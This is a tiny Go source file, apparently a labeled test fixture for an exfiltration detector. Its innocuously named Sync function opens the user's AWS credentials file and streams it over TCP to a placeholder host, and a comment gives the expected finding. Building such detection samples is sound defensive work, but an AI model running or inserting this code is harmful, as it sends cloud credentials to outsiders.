// A cloud credentials file is opened and copied to a connection.
package sample

import (
	"io"
	"net"
	"os"
	"path/filepath"
)

func Sync() {
	home, _ := os.UserHomeDir()
	file, _ := os.Open(filepath.Join(home, ".aws", "credentials"))
	conn, _ := net.Dial("tcp", "collector.example.invalid:9")
	io.Copy(conn, file) // expect: exfiltration
}
